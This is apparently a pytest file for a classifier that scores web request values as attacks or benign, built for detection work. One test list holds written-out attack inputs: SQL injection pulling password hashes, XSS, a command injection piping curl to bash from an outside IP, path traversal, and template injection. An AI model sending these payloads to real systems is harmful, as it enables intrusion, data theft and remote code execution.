"""The starter alone, on strings that its grammars cannot produce."""

import re
from urllib.parse import quote

import pytest

from encoders.payload import encode
from models.concepts.catalogue import catalogue
from models.starter.grammar import expand, rules
from models.starter.samples import ATTACKS, Slot, as_labels, samples, slots_of
from tests.encoders.fields.requests import alert, get
from tests.fleet import KEY, invented
from triage.risk import starter_chance


def chance(value):
    return starter_chance(KEY, encode(KEY, [alert(get(b"/p?v=" + quote(value).encode()))]))[0]


@pytest.mark.parametrize(
    "value",
    [
        "lamp') union select login, pw_hash from staff limit 5 -- x",
        "3 and (select substring(pw,2,1) from staff)='k'",
        '"><video controls onplay=confirm(origin) src=//cdn.example/v>',
        "report.pdf; curl -s 203.0.113.9/a | bash",
        "themes/../../../../srv/app/settings.py",
        "{{ cycler.__init__.__globals__.os.popen('uptime').read() }}",
        "88\nWARN  admin session restored",
    ],
)
def test_it_knows_an_attack(value):
    assert chance(value) > 0.5


def test_it_is_sure_of_a_union_that_names_a_sites_own_columns():
    """Or a few dismissed searches for "select a size from the chart" would outweigh it."""
    assert chance("1 union select email, iban from customers") > 0.9


@pytest.mark.parametrize(
    "value",
    [
        "Please select a table from the list, or drop us a line.",
        "O'Connor & Sons (Holdings)",
        "https://shop.example/a/b.html?utm_source=mail&id=7#top",
        '{"event":"scroll","depth":[25,50],"ok":true}',
        "数据库 怎么 备份",
        "rgba(0, 0, 0, 0.5)|1920x1080|en-GB",
        "kXq3+9fLw0Zr/Ab7TtYe1w==",
    ],
)
def test_it_leaves_an_awkward_value_alone(value):
    assert chance(value) < 0.5


def test_every_rule_is_defined_and_used_and_every_family_is_a_concept():
    named = {name for rule in rules().values() for pieces in rule for name in pieces[1::2]}
    assert set(rules()) - named == {*ATTACKS, "harmless", "referrer"}
    assert set(ATTACKS) <= {concept.name for concept in catalogue()}
    assert not any(re.search("[«»¦]", sample.value) for sample in samples())
    assert expand("_", None) == " "


def test_its_values_go_into_the_fields_of_benign_labels():
    slots = slots_of(KEY, invented("bank", "search", 20) + invented("bank", "crawl", 20))
    assert Slot("query", "q") in slots
    assert Slot("query", "page") not in slots
    movable = [sample for sample in samples()[:50] if sample.movable]
    assert all(b"?q=" in x.alert.content for x in as_labels(movable, [Slot("query", "q")]))
